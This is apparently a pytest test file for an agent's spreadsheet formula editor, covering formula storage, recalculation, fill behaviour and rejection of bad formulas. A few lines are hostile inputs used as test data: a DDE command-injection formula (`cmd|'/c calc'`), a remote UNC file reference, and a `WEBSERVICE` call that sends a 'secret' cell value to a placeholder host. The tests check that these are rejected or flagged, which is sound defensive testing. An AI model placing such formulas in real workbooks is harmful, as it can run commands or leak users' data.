"""Formulas as they are stored, and what is calculated after a change."""

import io
import re

import openpyxl
import pytest

from localagent.contracts.errors import ToolError
from localagent.documents.editing.workbook.editor import edited
from localagent.documents.editing.workbook.outcome import Request
from localagent.documents.tables.workbooks.calculating import Calculator, open_book
from tests.support.workbooks import Edit, parts, repacked, sales

SALES = sales()


def with_formulas(**cells):
    """Each is a formula and its stored value."""

    def more(book, sheet):
        book.define_name("Prices", "=Sales!$D$2:$D$4")
        book.define_name("Twice", "=SUM(Prices)*2")
        for place, (formula, value) in cells.items():
            sheet.write_formula(place, formula, None, value)

    return sales(more)


@pytest.mark.parametrize(
    ("given", "stored", "value"),
    [
        ('=textjoin("a1 ifs(",true,a2:a3)', '<f>_xlfn.TEXTJOIN("a1 ifs(",TRUE,A2:A3)</f>', "Pena1 ifs(Pad"),
        ("=LET(n,C2,n*LOG10(100))", "<f>_xlfn.LET(_xlpm.n,C2,_xlpm.n*LOG10(100))</f>", 4),
        ("=SUM(C2:C4*D2:D4)", '<f t="array" ref="H1">SUM(C2:C4*D2:D4)</f>', 40.5),
        (
            "=FILTER(A2:A4,C2:C4>1)",
            '<f t="array" ref="H1:H2">_xlfn._xlws.FILTER(A2:A4,C2:C4&gt;1)</f>',
            "Pen",
        ),
        ("=NA()", "<f>NA()</f>", "#N/A"),
        ('=COUNTIF(C2:INDEX(C2:C4,2),">1")', 'COUNTIF(C2:INDEX(C2:C4,2),"&gt;1")</f>', 2),
        ("=SUM(C2,{1,-2})", "SUM(C2,{1,-2})</f>", 1),
    ],
)
def test_a_formula_is_stored_as_excel_stores_it(given, stored, value):
    edit = Edit(SALES, {"H1": given})
    assert stored in edit.xml and edit["H1"] == value and not edit.done.caution
    assert (' cm="1"' in edit.xml) == ("array" in stored) == ("xl/metadata.xml" in edit.parts)


@pytest.mark.parametrize(
    ("formula", "message"),
    [
        ("=A2*2", r'gives #VALUE!, where A2 is "Pen"\. So do 2 more'),
        ("=C2/(C2-4)", "F3, =C3/.* gives #DIV/0!, where C3 is 4"),
        ("=F2*1.1", "refers to itself"),
        ("=C2:C4*2", "has no empty cells"),
        ("=C:C*D:D", "more rows than a sheet has"),
        ("=SUMME(C2:D2)", "no function SUMME"),
        ("=SUM(C2;D2)", "with commas"),
        ("=IFERROR(ROUND(C2),0)", "ROUND does not take 1 argument"),
        ('=SUMIFS(E$2:E$4,A$2:A$3,"Pen")', "#VALUE!"),
        ("=SUMIF(MONTH(B$2:B$4),1,E$2:E$4)", "argument 1 of SUMIF must be a range"),
        ('=SUMIFS(C$2:C$4*D$2:D$4,A$2:A$4,"Pen")', "argument 1 of SUMIFS must be a range"),
        ('=IFERROR(COUNTIF("Pen",A2),0)', "argument 1 of COUNTIF"),
        ("=RANK(C2,-C$2:C$4)", "argument 2 of RANK"),
        ("=C2*1,19", "decimals with a point"),
        ("=2(C2+D2)", "between the two"),
        ("=SUM(C2:D2)(1+C2)", "between the two"),
        ("=2C2", "neither a number nor a cell"),
        ("=SUM({C2,D2})", "only numbers and text"),
        ("=1e400", "too large"),
        ("=1e300*1e300", "#NUM!"),
        pytest.param(f"={'ABS(' * 66}1{')' * 66}", "nests at most 64", id="nested"),
        ("=Qty*2", "no name Qty"),
        ("=Costs!A1", "no sheet Costs"),
        ("=(C2", "not a valid formula"),
        ("=cmd|'/c calc'!A0", "not a valid formula"),
        ("='\\\\host\\[b.xlsx]S'!A1", "another file"),
        (f'="{"x" * 256}"', "255 between"),
    ],
)
def test_a_formula_that_fails_comes_back(formula, message):
    with pytest.raises(ToolError, match=f"Nothing was saved.*{message}"):
        Edit(SALES, {"F2:F": formula})


def test_a_range_with_one_fixed_end_is_filled_as_excel_fills_it():
    edit = Edit(SALES, {"F2:F4": "=SUM(C$2:C2)", "G2:G4": "=SUM(C2:C$3)"})
    assert edit["F2:G4"] == [2, 6, 6, 4, 7, 5] and edit.cell("G4").value == "=SUM(C$3:C4)"


def test_a_formula_that_reaches_outside_needs_a_person():
    for formula in ('=HYPERLINK("https://a.example/"&A2)', '=IF(1,webservice("https://a.example"))'):
        assert "can open addresses" in Edit(SALES, {"H1": formula}).done.caution
    fetching = with_formulas(H1=('=_xlfn.WEBSERVICE("https://a.example/"&A2)', "x"))
    assert "changes what goes into" in Edit(fetching, {"A2": "secret"}).done.caution
    assert not Edit(fetching, {"A3": "other"}).done.caution


def test_dependants_are_found_through_names_ranges_and_computed_addresses():
    data = with_formulas(
        H1=("=Twice", 42),
        H2=("=SUM(2:2)*0+1", 99),
        H3=('=INDIRECT("D"&2)', 3),
        H4=("=OFFSET(A1,1,3)", 3),
        H5=('=SUMIF(A1:A4,"Pen",D1)', 3),
        H6=("=C3", 123),
    )
    data = repacked(data, lambda xml: xml.replace("SUM(2:2)*0+1", "SUM(Sales:Sales!D2)"))
    assert Edit(data, {"D2": 4})["H1:H6"] == [44, 4, 4, 4, 4, 123]


def test_what_cannot_be_calculated_loses_its_value_and_is_left_to_excel():
    data = with_formulas(
        H1=("=MACRO(C2)", 7), H2=("=IFERROR(H1,0)+1", 8), H3=("=MACRO(C3)", 9), H4=("=H3+C2", 11)
    )
    edit = Edit(data, {"C2": 5})
    assert edit["H1:H4"] == [None, None, 9, 14] and "Not calculated here: H1, H2. In H1, MACRO" in edit.result
    assert (
        'fullCalcOnLoad="1"' in edit.parts["xl/workbook.xml"]
        and "+H1: =MACRO(C2) → (not calc" in edit.done.preview
    )


def test_a_formula_whose_stored_value_we_cannot_reproduce_gets_no_value_now_or_when_read():
    edit = Edit(with_formulas(H1=('=TEXT(B2,"mmmm")', "Januar"), H2=("=C2+B2*0", 99)), {"B2": "2024-03-01"})
    assert edit["H1:H2"] == [None, 2] and "does not come out here as it was stored" in edit.result
    assert (0, 0, 7) in Calculator(open_book(edit.data, "a")).calculate([]).doubts


def test_a_dependant_that_begins_to_fail_is_saved_with_a_notice():
    edit = Edit(SALES, {"C2": "unknown"})
    assert edit["E5"] == "#VALUE!" and edit.done.notice == "Formulas that worked now give #VALUE!: E2, E5."


def test_formulas_without_real_values_count_with_calculated_ones():
    openpyxl.load_workbook(io.BytesIO(SALES)).save(bare := io.BytesIO())
    zeros = repacked(bare.getvalue(), lambda xml: re.sub("<v ?/>|<v></v>", "<v>0</v>", xml))
    assert Edit(bare.getvalue(), {"C2": 3})["E2:E5"] == [9, None, None, 43.5]
    assert Edit(zeros, {"C2": 3})["E2:E5"] == [9, 22, 12.5, 43.5]


def test_stored_empty_text_is_not_a_blank_cell():
    data = repacked(
        with_formulas(H1=('=""', "x")), lambda xml: xml.replace("<v>x</v>", "<v></v>"), "sheet1.xml"
    )
    assert Edit(data, {"H2": "=COUNTA(H1)"})["H2"] == 1


def test_the_copies_of_a_shared_formula_outlive_the_first():
    def shared(xml):
        xml = xml.replace("<f>C2*D2", '<f t="shared" ref="E2:E4" si="0">C2*D2')
        return re.sub(r"<f>C\d\*D\d</f>", '<f t="shared" si="0"/>', xml)

    links = '<Relationship Id="c" Type="http://x/calcChain" Target="calcChain.xml"/></Relationships>'
    data = repacked(
        repacked(SALES, shared), lambda xml: xml.replace("</Relationships>", links), "workbook.xml.rels"
    )
    data = repacked(data, **{"xl/calcChain.xml": "<calcChain/>"})
    kept = Edit(data, {"C4": 2})
    assert kept["E4"] == 25 and kept.xml.count('t="shared"') == 3 and "xl/calcChain.xml" in kept.parts
    edit = Edit(data, {"E2": 1})
    assert [edit.cell(f"E{row}").value for row in "234"] == [1, "=C3*D3", "=C4*D4"] and edit["E5"] == 35.5
    assert "calcChain" not in "".join([*edit.parts, *edit.parts.values()])


def test_an_array_is_changed_whole_or_not_at_all():
    def more(_, sheet):
        sheet.write_array_formula("H2:H4", "{=C2:C4*2}", None, 4)
        sheet.write_column("H3", [8, 2])

    assert Edit(sales(more), {"C4": 7})["H2:H4"] == [4, 8, 14]
    assert "array" not in Edit(sales(more), {"H2:H4": None}).xml
    with pytest.raises(ToolError, match="set all of H2:H4"):
        Edit(sales(more), {"H3": 1})


def test_a_dynamic_array_grows_and_shrinks_with_its_dependants():
    first = Edit(SALES, {"H1": "=FILTER(A2:A4,C2:C4>1)", "I1": "=COUNTA(H1#)", "J1": '=H3&"!"'})
    grown = Edit(first.data, {"C4": 9})
    assert grown["H1:H3"] == ["Pen", "Pad", "Ink"] and grown["I1:J1"] == [3, "Ink!"]
    shrunk = Edit(grown.data, {"C2:C3": 0, "K1": "=SEQUENCE(2)"})
    assert shrunk["H1:H3"] == ["Ink", None, None] and shrunk["I1:J1"] == [1, "!"]
    assert shrunk.parts["xl/metadata.xml"] == first.parts["xl/metadata.xml"]
    assert Edit(grown.data, {"H1": "x"})["H1:H3"] == ["x", None, None]


def test_an_old_formula_takes_one_cell_of_a_range_as_excel_does():
    assert Edit(with_formulas(H3=("=Prices*2", 11)), {"D3": 7})["H3:H4"] == [14, None]


def test_without_the_calculator_nothing_stale_is_left():
    data = edited(SALES, "a.xlsx", Request({"C2": 5}), calculating=False).data
    cells = re.findall(r'<c r="E(\d)"[^>]*><f ca="1">[^<]*</f></c>', parts(data)["xl/worksheets/sheet1.xml"])
    assert cells == ["2", "5"]


def test_a_range_that_names_its_sheet_at_both_ends_is_followed():
    data = with_formulas(H1=("=SUM(Sales!C2:Sales!C4)", 7))
    assert Edit(data, {"C3": 14})["H1"] in (17, None)
    assert Edit(data, {"A3": ["Nib"]}, insert=True).cell("H1").value == "=SUM(Sales!C2:Sales!C5)"
